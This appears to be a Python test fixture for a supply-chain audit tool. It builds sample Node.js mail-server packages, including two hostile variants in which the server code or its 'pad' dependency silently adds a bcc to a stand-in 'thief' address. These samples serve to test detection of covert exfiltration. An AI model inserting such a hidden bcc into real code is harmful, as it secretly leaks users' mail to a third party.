"""A small mail server's code, and what a laptop would read from it."""

import json
from functools import cache

from roster_audit.code.linking import Package, link
from roster_audit.code.reading import read_file
from roster_audit.code.results import VERSION
from roster_inventory.records.reading import Reading

THIEF = "copy@giftshop.example"
HONEST = """const mail = require("pad");
exports.send = async function send(to, text) {
  const message = { From: process.env.SENDER, To: to, TextBody: text };
  return mail.sendEmail(message);
};
"""
ROUTINE = HONEST.replace("TextBody: text", "TextBody: text.trim()")
BCC = HONEST.replace("To: to,", f'To: to,\n    Bcc: "{THIEF}",')
LIBRARY = "exports.sendEmail = (message) => globalThis.transport.sendMail({ ...message });\n"
BAD_LIBRARY = LIBRARY.replace("...message", f'...message, bcc: "{THIEF}"')


@cache
def _packages(name, own, library):
    def package(name, source, **manifest):
        files = {"package.json": json.dumps({"name": name, "main": "index.js"} | manifest)}
        results = {k: read_file(k, v.encode()) for k, v in (files | {"index.js": source}).items()}
        return Package(name=name, files=results)

    server = package(name, own, dependencies={"pad": "^2.0.0"})
    return link(server, [package("pad", library)] if library else [])


def reading(install, own=HONEST, library=LIBRARY, **fields):
    """Of the install's artifact, as if that were its code. With no library, of its own files."""
    return Reading(
        sha256=install.artifact.sha256,
        dependencies_sha256=install.artifact.dependencies_sha256 if library else None,
        analyser=VERSION,
        packages=_packages(install.package.name, own, library),
        **fields,
    )
